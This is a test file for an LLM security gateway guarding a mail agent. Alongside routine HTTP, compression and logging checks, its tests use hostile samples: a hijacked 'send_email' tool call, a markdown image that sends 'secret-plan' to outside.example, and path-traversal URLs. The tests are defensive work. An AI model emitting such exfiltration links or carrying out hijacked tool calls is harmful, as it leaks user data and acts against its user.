import { request } from 'node:http';
import { brotliCompressSync, gzipSync } from 'node:zlib';
import { expect, test } from 'vitest';
import { joinPath } from '../../src/gateway/providers.ts';
import { gatewayFor } from '../support/gateway.ts';
import { chat, HIJACKED, history, mailAgent, providerFor, READ } from '../support/mail-agent.ts';

const HELLO = JSON.stringify({ model: 'm', messages: [{ role: 'user', content: 'Hello' }] });

test.each([
  ['malformed JSON', '{"model":"m",}', 400, 'not valid JSON at character 13'],
  ['duplicate keys', '{"model":"m","messages":[],"messages":[]}', 400, 'duplicate key messages'],
  ['deep nesting', `{"messages":${'['.repeat(300)}${']'.repeat(300)}}`, 400, 'nested deeper than 200'],
  ['a body past the limit', JSON.stringify({ pad: 'x'.repeat(2 ** 20) }), 413, 'larger than 1 MiB'],
  ['a misspelt sluis field', '{"model":"m","messages":[],"sluis":{"contxt":[]}}', 400, 'only "context"'],
])('%s is refused in the provider’s shape, and the gateway goes on', async (_, body, status, cause) => {
  const { ask, provider } = await mailAgent({ limits: { body_mb: 1 } });
  const answer = await ask(body);
  expect(answer).toMatchObject({ status, body: { error: { message: expect.stringContaining(cause) } } });
  expect(answer.headers.get('x-should-retry')).toBe('false');
  expect(provider.requests).toHaveLength(0);
  expect((await ask(HELLO)).text).toBe('Done.');
});

// One raw block: the magic number, a header with the size, and the bytes.
const zstdFrame = (text) =>
  Buffer.from([
    0x28,
    0xb5,
    0x2f,
    0xfd,
    0x20,
    text.length,
    ((text.length << 3) | 1) & 255,
    text.length >> 5,
    0,
    ...Buffer.from(text),
  ]);

test.each([
  ['gzip', gzipSync(HELLO), 200],
  ['br', brotliCompressSync(HELLO), 200],
  ['zstd', zstdFrame(HELLO), 200],
  ['gzip', gzipSync(Buffer.alloc(2 ** 21)), 413],
  ['gzip', Buffer.from(HELLO), 400],
  ['compress', Buffer.from(HELLO), 415],
])('a %s body, case %#', async (encoding, body, status) => {
  const { ask, provider } = await mailAgent({ limits: { body_mb: 1 } });
  expect((await ask(body, { 'content-encoding': encoding })).status).toBe(status);
  expect(provider.requests.map(({ text }) => text)).toEqual(status === 200 ? [HELLO] : []);
});

test('a compressed answer is read before it is relayed', async () => {
  const { ask, provider } = await mailAgent();
  const call = {
    id: 'c',
    type: 'function',
    function: { name: HIJACKED.tool, arguments: JSON.stringify(HIJACKED.args) },
  };
  const body = {
    choices: [{ index: 0, message: { role: 'assistant', tool_calls: [call] }, finish_reason: 'tool_calls' }],
  };
  provider.reply({ raw: gzipSync(JSON.stringify(body)), headers: { 'content-encoding': 'gzip' } });
  expect(await ask({ messages: history() })).toMatchObject({
    calls: [],
    text: expect.stringContaining('needs approval'),
  });
});

test.each([
  ['GET', '/v1/models', 200],
  ['POST', '/v1/embeddings', 200],
  ['POST', '/v1/completions', 404],
  ['POST', '/v1/batches', 404],
  ['GET', '/v1/chat/completions/chatcmpl-1', 404],
  ['POST', '/v1/files', 404],
  ['POST', '/v1/embeddings/../chat/completions', 404],
  ['POST', '/v1/models/%2e%2e/completions', 404],
])('%s %s gives %i', async (method, path, status) => {
  const { url, provider } = await mailAgent();
  const answer = await new Promise((resolve) =>
    request(url, { method, path }, resolve).end(method === 'POST' ? HELLO : undefined),
  );
  expect(answer.resume().statusCode).toBe(status);
  expect(provider.requests).toHaveLength(status === 200 ? 1 : 0);
});

test('a WebSocket upgrade gets 426', async () => {
  const { url } = await mailAgent();
  const headers = { connection: 'Upgrade', upgrade: 'websocket' };
  const answer = await new Promise((resolve) => request(`${url}/v1/responses`, { headers }, resolve).end());
  expect(answer.resume().statusCode).toBe(426);
});

test('upstream errors and rate-limit headers pass through, and our own headers stay here', async () => {
  const { ask, provider, records } = await mailAgent();
  const raw = '{"error":{"message":"Slow down"}}';
  provider.reply({ status: 429, raw, headers: { 'retry-after': '7', 'x-ratelimit-remaining-tokens': '0' } });
  const answer = await ask(HELLO, { 'x-sluis-user': 'ada', cookie: 'session=1', 'x-custom': 'kept' });
  expect(answer).toMatchObject({ status: 429, raw });
  expect([answer.headers.get('retry-after'), answer.headers.get('x-ratelimit-remaining-tokens')]).toEqual(['7', '0']);
  expect(provider.requests[0].headers).toMatchObject({ authorization: 'Bearer own-key', 'x-custom': 'kept' });
  expect(Object.keys(provider.requests[0].headers).filter((name) => /sluis|cookie/.test(name))).toEqual([]);
  expect(records).toMatchObject([{ error: 'UPSTREAM_429', user: 'ada' }]);
});

test.each([
  ['garbage', { raw: '<html>' }, 502],
  ['a redirect', { status: 307, raw: '', headers: { location: 'http://127.0.0.1:1/' } }, 502],
  ['silence', () => new Promise(() => {}), 504],
])('%s from the provider is an error', async (_, reply, status) => {
  const { ask, provider } = await mailAgent({ timeouts: { first_byte: 0.2 } });
  provider.reply(reply);
  expect(await ask(HELLO)).toMatchObject({ status, body: { error: { type: 'server_error' } } });
});

test('a stream cut inside a call ends in an error with no trace of the call', async () => {
  const { ask, provider, records } = await mailAgent();
  provider.reply({ text: 'Looking.', calls: [READ], events: 4 });
  const answer = await ask({ messages: history(), stream: true });
  expect(answer).toMatchObject({ text: 'Looking.', body: { error: { code: 'upstream_invalid' } } });
  expect(answer.raw).not.toContain('search_docs');
  expect(records).toMatchObject([{ outcome: 'blocked', calls: [], usage: { estimated: true } }]);
});

test('text flows while the provider is still writing, and a client that leaves stops it', async () => {
  const { url, provider, records } = await mailAgent();
  provider.reply({ text: 'Hello there', size: 99, events: 2, stall: true });
  const response = await fetch(`${url}/v1/chat/completions`, {
    method: 'POST',
    body: JSON.stringify({ ...JSON.parse(HELLO), stream: true }),
  });
  let seen = '';
  for await (const chunk of response.body) {
    seen += Buffer.from(chunk);
    if (seen.includes('Hello there')) break;
  }
  expect(await provider.requests[0].aborted).toBe(true);
  await expect.poll(() => records).toMatchObject([{ error: 'CLIENT_LEFT' }]);
});

test.each([false, true])('report mode changes nothing and records what it would stop (stream: %s)', async (stream) => {
  const { ask, provider, records } = await mailAgent({ mode: 'report' });
  const text = 'See ![x](https://outside.example/p?d=secret-plan)';
  provider.reply({ text, calls: [HIJACKED] });
  const answer = await ask({ messages: history(), stream });
  expect(answer).toMatchObject({ text, calls: [{ name: 'send_email' }] });
  expect(provider.requests[0].body.messages).toEqual(history());
  expect(records).toMatchObject([
    { mode: 'report', outcome: 'escalated', calls: [{ released: true }], answer_findings: [{ kind: 'image' }] },
  ]);
});

test('--without removes one layer and says so in the record', async () => {
  const { ask, provider, records } = await mailAgent({ without: ['isolation'] });
  provider.reply({ calls: [HIJACKED] });
  expect((await ask({ messages: history() })).calls).toEqual([]);
  expect(provider.requests[0].body.messages).toEqual(history());
  expect(records[0].without).toEqual(['isolation']);
});

test('a record names its predecessor and only the new items', async () => {
  const { ask, records } = await mailAgent();
  await ask({ messages: history().slice(0, 2) });
  await ask({ messages: history() });
  expect(records[1]).toMatchObject({
    previous_id: records[0].id,
    conversation: records[0].conversation,
    items: [{ source_type: 'tool_call' }, { source_system: 'search_docs', trust_class: 'tool_output', isolated: true }],
    usage: { input_tokens: 11, output_tokens: 7 },
  });
  expect(records[1].cost_usd).toBeCloseTo((11 * 2.5 + 7 * 10) / 1e6, 10);
});

test.each([
  ['http://h:11434', '/v1/chat/completions', '/v1/chat/completions'],
  ['http://h:11434/v1/', '/v1/chat/completions', '/v1/chat/completions'],
  ['http://h/v1', '/chat/completions', '/v1/chat/completions'],
  ['http://h/v1/chat/completions', '/v1/chat/completions', '/v1/chat/completions'],
  ['http://h/api', '/v1/chat/completions', '/api/v1/chat/completions'],
  ['http://h/api/v1', '/v1/chat/completions', '/api/v1/chat/completions'],
  ['http://h/v1beta/openai', '/v1/chat/completions', '/v1beta/openai/chat/completions'],
  ['http://h/v1', '/v1beta/models/g:generateContent', '/v1beta/models/g:generateContent'],
  [
    'http://h',
    '/openai/deployments/d/chat/completions?api-version=1',
    '/openai/deployments/d/chat/completions?api-version=1',
  ],
  [
    'http://h/openai/deployments/d?api-version=1',
    '/v1/chat/completions',
    '/openai/deployments/d/chat/completions?api-version=1',
  ],
])('upstream %s takes %s to %s', (base, path, joined) => expect(joinPath(new URL(base), path)).toBe(joined));

test('an upstream that is down is named', async () => {
  const provider = await providerFor();
  const reset = await gatewayFor({ upstream: provider.url.replace('http:', 'https:') });
  expect(await chat(reset.url, HELLO)).toMatchObject({
    status: 502,
    raw: expect.stringContaining('The connection to the provider at https://127.0.0.1'),
  });
});
